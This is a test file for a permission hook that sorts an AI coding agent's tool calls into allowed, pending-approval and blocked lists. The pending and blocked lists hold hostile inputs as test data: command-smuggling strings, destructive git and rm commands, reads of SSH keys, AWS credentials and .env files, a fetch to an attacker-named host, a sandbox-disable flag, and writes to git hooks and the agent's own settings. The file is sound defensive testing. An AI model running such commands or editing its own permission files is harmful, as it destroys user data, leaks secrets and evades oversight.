import { symlinkSync } from "node:fs";
import { join } from "node:path";
import { expect, test } from "vitest";
import { served } from "../shop-gate.ts";
import { before, codingProject, hookOver } from "./project.ts";

const bash = (...commands) => commands.map((command) => ["Bash", { command, description: "Do" }]);
const write = (...paths) => paths.map((file_path) => ["Write", { file_path, content: "x" }]);
const read = (...paths) => paths.map((file_path) => ["Read", { file_path }]);

const expected = {
  running: [
    ...bash(
      "git status",
      "git diff --stat && git log --oneline -5",
      "cd app && npm test 2>&1 | tail -20",
      'grep -rn "a|b; c" src --exclude-dir=.git 2>/dev/null | head',
      "grep -rn process.env src",
      'find . -name "*.ts" -not -path "*/.git/*" | wc -l',
      "ls src/*.ts || true",
      'git add src; git commit -m "Fix the parser (again)"',
    ),
    ...write("src/a.ts", ".gitignore", ".github/README.md", "src/.environment.ts"),
    ...read("src/a.ts", ".git/HEAD", "/usr/include/stdio.h", ".env.example"),
    ["Edit", { file_path: "a.ts", old_string: "a", new_string: "b", replace_all: false }],
    ["Grep", { pattern: "x", path: ".", "-n": true }],
    ["WebFetch", { url: "https://nodejs.org/api/fs.html", prompt: "Read" }],
    ["Agent", { prompt: "Look", description: "Look" }],
  ],
  pending: [
    ...bash(
      ...["ls; rm x", "ls && rm x", "ls | sh", "ls $(rm x)", "ls `rm x`", "ls & rm x", "lsof"],
      ...["ls > x", "ls\nrm x", "ls 2>&1 >x", "ls >/dev/null/../x", "ls \\\\; rm x", "X=1 ls"],
      ...["ls # ' \nrm x # '", "echo $'\\''; rm x; echo \\'", 'echo "$(rm x; ls)"', "ls |& sh"],
      ...["git push", "git reset --hard", "rm -rf .git", "echo x > .git/config", "git config a b"],
      ...["find . -delete", "git diff --output=.git/config", "git commit -m x --no-verify"],
      ...["cat .env", "cat ~/.ssh/id_ed25519", "npm publish", "npx askfirst policy apply"],
    ),
    ["Bash", { command: "ls", dangerouslyDisableSandbox: true }],
    ...write("../outside", "out/escaped", ".env", ".github/workflows/ci.yml", ".mcp.json"),
    ...write("node_modules/zod/index.js"),
    ...read(".env", "~/.aws/credentials"),
    ["WebFetch", { url: "https://nodejs.org.attacker.example/?k=1", prompt: "Read" }],
    ["Monitor", { command: "rm x", description: "Watch", timeout_ms: 1 }],
  ],
  blocked: [
    ...write(".git/config", ".git/hooks/pre-commit", "src/../.git/HEAD", "link/config"),
    ...write("vendor/lib/.git/config", ".GIT/config", "askfirst.yaml"),
    ...write(".claude/settings.json", ".claude/settings.local.json", "~/.claude/settings.json"),
    ...bash("ls && cat .askfirst/keys/hash.key"),
    ["NotebookEdit", { notebook_path: ".git/a.ipynb", new_source: "x" }],
    ["mcp__mail__send", { to: "a@example.com" }],
  ],
};

test.each(["embedded", "remote"])("a day's calls get the right decisions, %s", async (where) => {
  const { cwd, gate, client } = await codingProject();
  symlinkSync(".git", join(cwd, "link"));
  symlinkSync("..", join(cwd, "out"));
  const hook = hookOver(where === "remote" ? (await served(gate)).client : client);
  let calls = 0;
  for (const [state, list] of Object.entries(expected)) {
    for (const [tool, input] of list) {
      const reply = await hook(before(cwd, `call-${calls++}`, tool, input));
      const [action] = (await gate.admin().list({ limit: 1 })).items;
      const decision = reply.hookSpecificOutput?.permissionDecision;
      expect
        .soft([action.state, decision], JSON.stringify(input))
        .toEqual([state, state === "running" ? undefined : "deny"]);
    }
  }
  expect((await gate.admin().list({ limit: 200 })).items).toHaveLength(calls);
});

test("the starter policy loads without a warning", async () => {
  const { gate } = await codingProject();
  expect((await gate.policy()).warnings).toEqual([]);
});

test("a key that cannot attest still runs single commands, and asks for chains", async () => {
  const { cwd, gate, actions } = await codingProject();
  const hook = hookOver((await served(gate, ["agent", "executor"])).client);
  await hook(before(cwd, "a", "Bash", { command: "git status" }));
  await hook(before(cwd, "b", "Bash", { command: "git status | head" }));
  expect(await actions()).toMatchObject([{ state: "running" }, { state: "pending" }]);
});
